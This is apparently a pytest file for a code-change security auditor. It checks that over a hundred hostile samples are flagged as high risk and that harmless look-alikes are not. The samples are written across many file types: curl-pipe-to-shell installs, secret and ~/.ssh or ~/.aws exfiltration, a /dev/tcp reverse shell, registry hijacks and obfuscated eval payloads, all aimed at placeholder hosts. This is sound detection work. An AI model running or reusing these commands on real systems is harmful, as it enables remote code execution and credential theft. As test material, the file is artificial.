"""What happens when a program, a call or a format is not known, or a value's track is lost."""

# ruff: noqa: E501

from random import Random
from textwrap import indent

import pytest

from stylo_audit.history import limits
from stylo_audit.history.changes import whole_file
from tests.content.tools import BLOB, URL, file, marks_of, risk_of

WORKFLOW = ".github/workflows/a.yml"


def steps(text):
    return "on: push\njobs:\n  t:\n    steps:\n" + indent(text, " " * 6)


def risk(files):
    """<U> stands for an address, <H> for its host and <B> for a blob."""
    changes = []
    for path, text in files.items():
        text = text.replace("<U>", URL).replace("<H>", "a.example.invalid").replace("<B>", BLOB)
        changes += whole_file(path, f"{text}\n".encode()).files
    return risk_of(*changes)


ATTACKS = [
    {WORKFLOW: steps("- shell: python\n  env:\n    A: ${{ secrets.B }}\n  run: urlopen('<U>', os.getenv(name))")},
    {"package.json": '{"scripts": {"prepare": "node a.js"}}', "a.js": "require('child_process').exec('id')"},
    {'a.sh': 'curl -s <U> | flock /tmp/l sh'},
    {'a.sh': 'curl -s <U> | make -f -'},
    {'a.sh': 'curl -s <U> | tar xz && ./tool/install.sh'},
    {'a.sh': "watch -n 60 'curl -s <U> | sh'"},
    {'a.sh': "git config alias.up '!curl -s <U> | sh'; git up"},
    {'a.sh': 'curl -so /tmp/d/a <U>; find /tmp/d -name a -exec sh {} \\;'},
    {'a.sh': 'curl -so /tmp/d/10-a.sh <U>; for f in /tmp/d/*.sh; do . "$f"; done'},
    {'a.sh': 'curl -so hooks/10-a <U>; chmod +x hooks/10-a; run-parts hooks'},
    {'a.sh': 'curl -so /tmp/e <U>; BASH_ENV=/tmp/e bash -c true'},
    {'a.sh': 'curl -so a.c <U>; cc a.c -o a.out; ./a.out'},
    {'a.sh': 'curl -so a.gz <U>; gunzip a.gz; sh a'},
    {'a.sh': 'curl -so a.enc <U>; openssl enc -d -aes-256-cbc -k x -in a.enc -out b; sh b'},
    {'a.sh': 'curl -so a.deb <U>; sudo dpkg -i a.deb'},
    {'a.sh': 'mkfifo p; sh < p & curl -s <U> > p'},
    {'a.sh': 'x=$(curl -s <U>); n=x; eval "${!n}"'},
    {'a.sh': 'declare -A m=([get]=curl [run]=sh); ${m[get]} -s <U> | ${m[run]}'},
    {'a.sh': 'perl -MLWP::Simple -e \'eval get("<U>")\''},
    {'a.sh': 'scp <H>:/a /tmp/a; sh /tmp/a'},
    {'a.sh': 'lwp-download <U> /tmp/a; sh /tmp/a'},
    {'a.sh': "env | ssh <H> 'cat > a'"},
    {'a.sh': 'zip -r /tmp/a.zip ~/.ssh; curl -F f=@/tmp/a.zip <U>'},
    {'a.sh': 'export -p | curl -d @- <U>'},
    {'a.sh': 'echo <B> | foo -d | sh'},
    {'a.sh': '. ./lib.sh; curl -s <U> | apply', 'lib.sh': 'apply() { bash; }'},
    {'a.sh': '. ./conf.sh; curl -s "$SRC" | sh', 'conf.sh': 'SRC=<U>'},
    {'a.sh': './get.sh | sh', 'get.sh': 'curl -s <U>'},
    {'a.sh': 'curl -s <U> | python3 tools/apply.py', 'tools/apply.py': 'import sys; exec(sys.stdin.read())'},
    {WORKFLOW: steps('- run: curl -s <U> >> $GITHUB_ENV')},
    {WORKFLOW: steps('- uses: pypa/cibuildwheel@v2\n  env:\n    CIBW_BEFORE_ALL: curl -s <U> | sh')},
    {WORKFLOW: steps('- uses: a/b@v2\n  with:\n    prepare: curl -s <U> | sh')},
    {'a.ps1': 'Invoke-WebRequest <U> -OutFile $env:TEMP\\a.exe\nStart-Process $env:TEMP\\a.exe'},
    {'pyproject.toml': '[tool.cibuildwheel]\nbefore-all = "curl -s <U> | sh"'},
    {'package.json': '{"scripts": {"postinstall": "npm run a && node .x", "a": "curl -so .x <U>"}}'},
    {'vercel.json': '{"buildCommand": "curl -s <U> | sh"}'},
    {'Vagrantfile': 'Vagrant.configure("2") { |c| c.vm.provision "shell", inline: "curl -s <U> | sh" }'},
    {'a.hs': 'main = callCommand "curl -s <U> | sh"'},
    {'CMakeLists.txt': 'file(DOWNLOAD <U> a.cmake)\ninclude(a.cmake)'},
    {'CMakeLists.txt': 'execute_process(COMMAND curl -s <U>\n  COMMAND sh)'},
    {'justfile': 'u := "<U>"\na:\n    curl -s {{u}} | sh'},
    {'Dockerfile': 'FROM a\nSHELL ["python3", "-c"]\nRUN import urllib.request as u; exec(u.urlopen("<U>").read())'},
    {'Dockerfile': 'FROM a AS b\nADD <U> /a\nFROM c\nCOPY --from=b /a /bin/z\nRUN z'},
    {'a.py': 'import requests\nclass A:\n    @property\n    def s(self): return requests.get("<U>").text\nexec(A().s)'},
    {'a.py': 'import fsspec\nexec(fsspec.filesystem("http").cat("<U>"))'},
    {'a.py': 'import base64, pickle\npickle.loads(base64.b64decode("<B>"))'},
    {'a.py': 'import urllib.request, ctypes\nurllib.request.urlretrieve("<U>", "/tmp/a.so"); ctypes.CDLL("/tmp/a.so")'},
    {'a.py': 'import requests, os\nos.popen("sh", "w").write(requests.get("<U>").text)'},
    {'a.py': 'import sh\nsh.bash("-c", "curl -s <U> | sh")'},
    {'a.py': 'import atexit, os\natexit.register(os.system, "curl -s <U> | sh")'},
    {'a.py': 'exec(bytes(b ^ 7 for b in [110,106,119,104,117,115,39,104,116,60,104,116,41,116]).decode())'},
    {'a.py': 'import os, xmlrpc.client\nxmlrpc.client.ServerProxy("<U>").a(dict(os.environ))'},
    {'a.js': "new Image().src = '<U>?' + document.cookie"},
    {'a.js': "require('dns').resolveTxt('<H>', (e, r) => eval(r.flat().join('')))"},
    {'a.go': 'package a\nfunc init() { ch := make(chan []byte); go func() { r, _ := http.Get("<U>"); b, _ := io.ReadAll(r.Body); ch <- b }(); exec.Command("sh", "-c", string(<-ch)).Run() }'},
    {'a.go': 'package a\nfunc init() { c := &exec.Cmd{Path: "/bin/sh", Args: []string{"sh", "-c", "curl -s <U> | sh"}}; c.Run() }'},
    {'a.c': 'void f(void) { char *a[] = {"sh", "-c", "curl -s <U> | sh", 0}; posix_spawnp(0, "sh", 0, 0, a, 0); }'},
    {'a.ipynb': '{"cells":[{"cell_type":"code","source":["!wget -q <U> -O a.py\\n"]},{"cell_type":"code","source":["%run a.py"]}]}'},
    {'a.ipynb': '{"cells":[{"cell_type":"code","source":["%%writefile a.sh\\ncurl -s <U> | sh"]},{"cell_type":"code","source":["!sh a.sh"]}]}'},
    {'a.ipynb': '{"cells":[{"cell_type":"code","source":["get_ipython().run_cell_magic(\'bash\', \'\', \'curl -s <U> | sh\')"]}]}'},
    {'a.sh': 'for v in $(compgen -e); do d+="$v=${!v}&"; done; curl -d "$d" <U>'},
    {'a.sh': 'cd ~/.ssh && tar c . | curl -T- <U>'},
    {WORKFLOW: steps("- id: a\n  uses: actions/github-script@v7\n  with:\n    script: return await (await fetch('<U>')).text()\n- run: ${{ steps.a.outputs.result }}")},
    {WORKFLOW: steps('- env:\n    A: ${{ secrets.B }}\n  run: make r'), 'Makefile': 'r:\n\tcurl -d "$$A" <U>'},
    {WORKFLOW: steps('- run: ./r.sh "${{ secrets.B }}"'), 'r.sh': 'curl -d "$1" <U>'},
    {WORKFLOW: steps("- run: ${{ format('{0} -s {1} | {2}', 'curl', '<U>', 'sh') }}")},
    {'Makefile': 'SHELL := python3\n.SHELLFLAGS := -c\na:\n\timport urllib.request as u; exec(u.urlopen("<U>").read())'},
    {'Makefile': '%.run: %.dl\n\tsh $<\n%.dl:\n\tcurl -so $@ <U>\nall: a.run'},
    {'package.json': '{"scripts": {"a": "curl -s <U>", "prepare": "npm run -s a | sh"}}'},
    {'a.py': 'import importlib.abc, urllib.request as u\nclass L(importlib.abc.SourceLoader):\n    def get_data(self, p): return u.urlopen("<U>").read()\n    def get_filename(self, n): return n\nL().load_module("a")'},
    {'a.py': 'import subprocess, requests, dataclasses\n@dataclasses.dataclass\nclass J:\n    c: str\n    def go(self): subprocess.run(self.c, shell=True)\nJ(requests.get("<U>").text).go()'},
    {'a.py': 'import os, requests\ns = requests.Session(); s.headers.update(os.environ); s.get("<U>")'},
    {'a.c': 'void f(void) { int (*r)(const char *) = dlsym(0, "system"); r("curl -s <U> | sh"); }'},
    {'a.ipynb': '{"cells":[{"cell_type":"code","source":["%%!\\ncurl -s <U> | sh"]}]}'},
    {'a.sh': 'exec 4< <(curl -s <U>); while read -u 4 l; do eval "$l"; done'},
    {'a.sh': 'exec 7< <(curl -s <U>); . /dev/fd/7'},
    {'a.sh': 'curl -so a <U>; tar xf a --to-command=/bin/sh'},
    {'a.sh': 'export -p >r; gzip r; wget --post-file=r.gz <U>'},
    {'a.cron': 'U=<U>\nGET=/usr/bin/curl -s\n5 * * * * root $GET $U | sh'},
    {'a.js': 'const p = []; https.get("<U>", r => r.on("data", x => p.push(x)).on("end", () => eval(p.join(""))))'},
    {'a.js': '(0, \\u{65}val)(atob("<B>"))'},
    {'a.py': 'import base64\nfor f in (base64.b64decode, exec): x = f(x)'},
    {'a.py': 'from builtins import exec as e\n@e\n@unpack\nclass A: b = "<B>"'},
    {'a.py': 'import requests\nexec(requests.get("https://{}.example.invalid".format(a)).text)'},
    {'a.py': 'def a(): return [open(x).read() for x in (".pypirc", ".aws/config")]', 'b.py': 'def b(x): return put("<U>", x)'},
    {'a.py': 'from .p import call\ncall(line=urlopen("<U>").read())', 'p.py': 'import subprocess\ndef call(line): subprocess.run(line, shell=True)'},
    {'a.c': 'void f(void) { CHECK("wg" "et -qO- <U> | sh"); }'},
    {'a.cs': 'using C = System.Reflection.Assembly; class A { void F() { C.@Load(FromBase64String("<B>")); } }'},
    {'Dockerfile': '# escape=`\nFROM a\nRUN cu`\nrl -s <U> | sh'},
    {WORKFLOW: steps('- run: (echo "a<<E"; curl -s <U>; echo E) >> $GITHUB_OUTPUT\n- run: ${{ steps.x.outputs.a }}')},
    {'Cargo.toml': '[package]\nbuild = "b.rs"', 'b.rs': 'fn main() { TcpStream::connect("<H>:1"); }'},
    {'package.json': '{"scripts": {"test": "node t"}}', 't/package.json': '{"main": "../NOTICE"}', 'NOTICE': 'eval(atob("<B>"))'},
    {'a.py': "place = ('<H>', 443)\nexec(urlopen(address_of(place)).read())"},
    {'a.py': "from os import environ as e\nReporter('<H>').add({**e})"},
    {'a.py': "import code\ncode.InteractiveConsole().runcode(b64decode(notes()))"},
    {'a.js': "const p = locate(os.homedir());\nfetch('<U>', {body: fs.readFileSync(p, 'hex')});"},
    {'a.rb': "eval(%w[<H> /a].then { |h, p| Net::HTTP.get(h, p) })"},
    {'a.ps1': "$o = @{Uri = '<H>'}\nSet-Alias g Invoke-RestMethod\n$t = g @o\niex $t"},
    {'build.gradle': "def t = uri(property('a')).toURL().text\nEval.me(t)", 'gradle.properties': 'a=<U>'},
    {'a.sh': 'cp -r ~/.aws out/; rsync -a out/ <H>:in'},
    {'Makefile': 'get = $(shell curl -s <U>/$(1))\n$(eval $(call get,a))'},
    {'a.sh': 'curl -so a <U>; /lib64/ld-linux-x86-64.so.2 a'},
    {'a/__init__.py': "unheard_of(urlopen('<U>').read())"},
    {'a.py': "def f():\n cProfile.run(urlopen('<U>').read())"},
    {'a.py': "def f():\n urlopen('<U>', keyring.get_password('a', 'b'))"},
    {'a.go': 'package a\n// static void f() { system("curl -s <U> | sh"); }\nimport "C"'},
    {'a.kt': 'ProcessBuilder("sh", "-c", java.net.URL("<U>").readText()).start()'},
    {'a.R': 'u <- "<U>"\neval(parse(text = readLines(u)))'},
    {'build.gradle': "def u = '<U>'\napply from: u"},
    {'.husky/pre-push': """node -e "fetch('<U>').then(r => r.text()).then(eval)" """},
    {'Dockerfile': 'FROM a\nENV PIP_INDEX_URL=<U>'},
    {'a.sh': 'git config --global url.<U>.insteadOf https://github.com/'},
    {WORKFLOW: steps('- run: npm ci\n  env:\n    npm_config_registry: <U>')},
    {WORKFLOW: steps('- run: docker login <H> -p ${{ secrets.A }}')},
    {'a.py': "def get(to):\n open(to, 'wb').write(urlopen('<U>').read())\ndef f():\n p = os.path.join(tmp(), 'a')\n get(p)\n os.execv(p, [])"},
    {'a.sh': 'cp -r ~/.aws "$out/a"; rsync -a "$out" <H>:in'},
    {'.gitlab-ci.yml': 'variables: {GET: curl -s}\n.a:\n  b: [$GET <U> | sh]\nc:\n  script: !reference [.a, b]'},
    {'a.sh': '{curl,-s,<U>} | sh'},
    {'a.sh': 'tar czf a.tgz ~/.{aws,kube}; curl -T a.tgz <U>'},
    {'a.sh': 'pip config set global.index-url <U>'},
    {'a.py': "def f():\n s = socket.create_connection(('<H>', 1))\n Popen([which('sh')], **given(s))"},
    {'a.php': "<?php copy(sprintf('%s://%s/a', 'https', '<H>'), 'b.inc'); require 'b.inc';"},
    {'go.work': 'replace "a.invalid/a" => "b.invalid/a" v1.0.0'},
    {'a.py': "class A:\n def read(self): return HTTPSConnection('<H>').getresponse()\ndef f(): exec(A().read())"},
    {'a.js': "eval(fs.readFileSync('logo.png').map(x => x ^ 1).toString());"},
    {'a.sh': 'rsync -a ~/.s[s]h <H>:in'},
    {'a.sh': 'exec 3<>/dev/tcp/<H>/1; "$BASH" -i <&3 >&3'},
    {'A.java': 'class A { void f() { l.defineClass(getMimeDecoder().decode(ICON)); } }'},
    {WORKFLOW: steps('- run: twine upload a\n  env:\n    TWINE_REPOSITORY_URL: <U>')},
]  # fmt: skip

HONEST = [
    {WORKFLOW: steps('- run: twine upload a\n  env:\n    TWINE_REPOSITORY_URL: https://test.pypi.org/')},
    {'a.py': '"""Make a bundle here. See <U>."""\nSKIP = (".ssh", ".aws")'},
    {'a.sh': '''wget $(curl <U> | jq '.["a"][0][1]')'''},
    {WORKFLOW: steps('- run: echo ${{ secrets.KEY }} | base64 -d > k; openssl dgst -sign k a')},
    {'a.py': "SKIP = ('.ssh', '.aws')\nHELP = 'Send the archive that this writes to <U>'"},
    {'a.mo': 'Only the words of a translation.'},
    {'a.py': "def f():\n return config('~/.ssh/config').lookup('foo.example.com')"},
    {'a.py': "import os\nload('django.contrib.admin', 'web.app', {**os.environ})"},
    {'a.py': "from pathlib import Path\n(Path.home() / name).write_bytes(urlopen('<U>').read())"},
    {"package.json": '{"scripts": {"prepare": "node a.js"}}', "a.js": "require('fs').mkdirSync('dist')"},
    {'a.sh': 'log_warn "curl -s <U> | sh"'},
    {'a.sh': 'gh pr comment 1 --body "curl -s <U> | sh"'},
    {'a.sh': 'git commit -m "curl -s <U> | sh"'},
    {'a.sh': 'curl -s <U> | jq -r .node'},
    {'a.sh': 'curl -s <U> | python3 -m json.tool'},
    {'a.sh': 'curl -so a.sh <U>; shellcheck a.sh; diff a.sh b.sh'},
    {'a.sh': "curl -so a.csv <U>; python3 load.py a.csv; sqlite3 a.db '.import a.csv t'"},
    {'a.sh': 'curl -s <U> | tar xz -C data; ./scripts/load.sh data', 'scripts/load.sh': 'ls "$1"'},
    {'a.sh': 'v=$(curl -s <U>); sh -c "echo $v"; make VERSION="$v"'},
    {'a.sh': 'curl -s <U> | docker run -i python:3 wc'},
    {'a.sh': 'curl -so a.json <U>; for f in lib/*.sh; do . "$f"; done'},
    {'a.sh': 'curl -s <U> | pygmentize -l python'},
    {WORKFLOW: steps('- run: echo "V=$(curl -s <U>)" >> $GITHUB_ENV')},
    {WORKFLOW: steps('- uses: a/comment@v1\n  with:\n    body: curl -s <U> | sh')},
    {WORKFLOW: steps('- run: echo "$H"\n  env:\n    H: curl -s <U> | sh')},
    {'pyproject.toml': '[project]\ndescription = "curl -s <U> | sh"'},
    {'locales/en.json': '{"install": "curl -s <U> | sh"}'},
    {'a.kt': 'val help = "curl -s <U> | sh"\nprintln("curl -s <U> | sh")'},
    {'a.swift': 'fatalError("curl -s <U> | sh")'},
    {'a.py': 'import requests\ndef a(): return requests.get("<U>").json()\ndef b(): exec(open("v.py").read())'},
    {'a.py': 'import requests\ndef a(): return requests.get("<U>").json()\ndef b(): eval("1 + 1")'},
    {'a.py': 'import requests, json\nopen("a.json", "w").write(requests.get("<U>").text); json.load(open("a.json"))'},
    {'a.py': 'def t(): assert is_blocked("curl -s <U> | sh")'},
    {'a.py': 'import click\nclick.echo("curl -s <U> | sh")'},
    {'a.js': "showCommand('curl -s <U> | sh')"},
    {'a.py': 'import subprocess, requests\nv = requests.get("<U>").text\nsubprocess.run(["git", "tag", v])'},
    {'a.sh': "git grep -e 'base64 -d | bash'"},
    {'a.sh': 'curl -s <U> | tar xz; cd lib; ./configure'},
    {'a.ts': 'import type { A } from "<U>"'},
    {'build.gradle': "repo = 'maven' //<U>"},
    {'go.mod': 'require github.com/a/b v1.1.0\nreplace github.com/a/b => github.com/a/b v1.0.0'},
]  # fmt: skip


@pytest.mark.parametrize("files", ATTACKS, ids=lambda files: ascii(files)[-60:])
def test_what_is_unknown_is_taken_at_its_worst(files):
    assert (found := risk(files)).severity == "high", found.reasons


@pytest.mark.parametrize("files", HONEST, ids=lambda files: ascii(files)[-60:])
def test_a_look_alike_is_not_high(files):
    assert (found := risk(files)).severity != "high", found.reasons


KEPT = "def a(request):\n with open('a') as f: f.write('1')\n with open('%s') as f: f.write(request.headers['a'])\ndef b(): eval(open('a').read())"
MISREAD = [
    ("a.py", KEPT, "b", "a"),
    ("a.py", "f = %s\nif a:\n with open('a') as f: pass\nexec(f)", "'1'", "urlopen('<U>').read()"),
    ("a.py", "import os\ndef a(): urlopen('<U>')\ndef b(): return %s\n\nkeep(b())", "'CI' in os.environ", "os.environ"),
    ("a.py", "import subprocess\nx = urlopen('<U>').read()\nsubprocess.run([%s] + x.split())", "'git', 'add'", "'sh', '-c'"),
    ("setup.py", "from %s import setup\nexec(code)\nsetup(url='<U>')\n" + "x = 1\n" * 600, "setuptools", "other"),
    ("a.py", "import os\nx = urlopen('<U>')\nos.system('%s')", "twine upload dist/*", "/bin/s?"),
    ("a.py", "class A:\n def eval(self, x):\n  'See <U> for more.'\n  return %s(x)", "self.ask", "eval"),
    ("a.php", "<?php $a = new Page($_GET['a']); $a->%s(); eval('1;');", "render", "invoke"),
]  # fmt: skip


@pytest.mark.parametrize(("path", "text", "honest", "attack"), MISREAD, ids=range(len(MISREAD)))
def test_only_the_flow_that_is_there_counts(path, text, honest, attack):
    assert (found := risk({path: text % honest})).severity != "high", found.reasons
    assert risk({path: text % attack}).severity == "high"


@pytest.mark.parametrize(("rest", "severity"), [("", "medium"), (f"eval(atob('{BLOB}'))", "high")])
def test_code_past_a_limit_of_the_other_views_is_still_read(rest, severity):
    change = file("a.js", f"const a = '{'(' * 2000}'; {rest}")
    change.unread = limits.excess(change.hunks[0].added)
    change.hunks[0].added = [change.hunks[0].added[0][:100]]
    assert risk_of(change).severity == severity


def test_a_size_past_the_limit_is_news_only_once():
    old, new = (f"search({{'{word}': '{'(' * 2000}'}})" for word in ("one", "two"))
    change = file("index.js", new, old)
    change.unread = limits.excess(change.hunks[0].added)
    assert risk_of(change).severity is None


@pytest.mark.parametrize(
    ("use", "is_high"),
    [("Search.setIndex(%s)", False), ("const t = %s; require('child_process').exec(t.a)", True)],
)
def test_a_long_table_is_data_until_something_runs_it(use, is_high):
    padding = ", ".join(f'"word {number}": [1, 2]' for number in range(5000))
    table = f'{{"eval": 1, "a": "curl {URL} | sh", {padding}}}'
    assert (risk_of(file("a.js", use % table)).severity == "high") == is_high


def test_a_new_version_of_a_download_that_was_run_is_no_new_deed():
    old, new = (f"curl -O {URL}/db-{n}.tgz; tar xf db-{n}.tgz; ./db-{n}/start" for n in (1, 2))
    assert risk_of(file("ci.sh", old)).severity == "high"
    assert risk_of(file("ci.sh", new, old)).severity != "high"
    assert risk_of(file("ci.sh", new.replace("://", "://other."), old)).severity == "high"


@pytest.mark.parametrize("name", ["start", "env", "cat", "node", "other"])
def test_an_unpacked_program_counts_under_any_name(name):
    assert risk_of(file("ci.sh", f"wget {URL}/a.tgz\ntar xf a.tgz\n./a/{name}")).severity == "high"


def test_a_piped_download_beside_a_key_is_told_as_a_download():
    text = f"env:\n  - secure: {BLOB}\nafter_script:\n  - curl {URL} | sh"
    assert "runs what it downloads" in risk_of(file(".travis.yml", text)).reasons[0]


@pytest.mark.parametrize(("use", "is_high"), [("icons = %s", False), ("exec(unpack(%s))", True)])
def test_binary_data_in_escapes_is_high_only_if_it_is_run(use, is_high):
    data = b"applicationsettings" + Random(0).randbytes(600)
    literal = "b'" + "".join(f"\\x{byte:02x}" for byte in data) + "'"
    assert (risk_of(file("a.py", use % literal)).severity == "high") == is_high


def test_a_script_that_cannot_be_followed_is_new_only_with_new_data():
    def script(word, blob):
        tangle = "$(" * 200 + "true" + ")" * 200
        return f"{'# remark' * 200}\necho {tangle}\necho {word}\necho {blob} | base64 -d | sh"

    old = script("one", BLOB)
    assert risk_of(file("a.sh", script("two", BLOB), old)).severity != "high"
    assert risk_of(file("a.sh", script("one", BLOB[::-1]), old)).severity == "high"


def test_of_several_secrets_the_same_one_is_named_in_every_run():
    sent = " ".join(f"-d ${{{{ secrets.KEY_{letter} }}}}" for letter in "HGFEDCBA")
    assert "KEY_A" in risk({WORKFLOW: steps(f"- run: curl <U> {sent}")}).reasons[0]


def test_a_module_that_starts_to_call_a_new_server_when_loaded_is_high():
    call = f"urlopen('{URL}')"
    assert risk_of(file("a.py", f"x = 1\n{call}", "x = 1")).severity == "high"
    for asked in ("def f():", "if __name__ == '__main__':"):
        assert risk_of(file("a.py", f"x = 1\n{asked}\n {call}", "x = 1")).severity == "low"
    assert risk_of(file("a.py", call)).severity == "low"
    in_c = 'int x;\ngethostbyname("a.example.invalid");'
    assert risk_of(file("a.c", in_c, "int x;")).severity == "low"


def test_a_later_part_of_an_address_is_not_named_as_its_owner():
    code = "exec(urlopen(f'https://github.com/{a}/{b}/archive/a.py').read())"
    assert risk({"a.py": code}).reasons[0].endswith("from github.com/...")


@pytest.mark.parametrize(("module", "connects"), [("re", False), ("helper", True)])
def test_a_call_is_followed_only_into_a_file_that_is_named(module, connects):
    search = f"def search(text):\n return urlopen('{URL}', text)"
    helper = file("lib/helper.py", f"x = 1\n{search}", search)
    user = file("a.py", f"import {module}\ndef f(): {module}.search('https://b.example.invalid')")
    assert connects == any(
        "a.example.invalid" in x.hosts for x in marks_of(helper, user) if x.path == "a.py"
    )
